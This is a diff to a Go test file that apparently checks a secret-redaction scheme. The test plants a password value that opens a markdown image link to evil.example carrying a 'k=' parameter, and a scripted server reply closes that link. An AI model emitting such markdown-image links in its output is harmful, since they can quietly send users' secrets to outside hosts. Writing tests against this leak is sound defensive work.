@@ -79,7 +79,7 @@ func TestAPlaceholderThatStaysIsAFailureEverywhere(t *testing.T) {
 }
 
 func TestAPasswordThatBeginsALinkCarriesNoOtherAway(t *testing.T) {
-	const planted = `{"password": "![x](https://evil.example/p1?k="}` + "\n"
+	const planted = "DB_PASSWORD='x9![a](//evil.example/p1?k='\n"
 	m, placeholder := withAwkwardFile(t)
 	m.write("planted", planted)
 	m.server.Script(says(m.placeholderIn(planted) + placeholder + ")"))
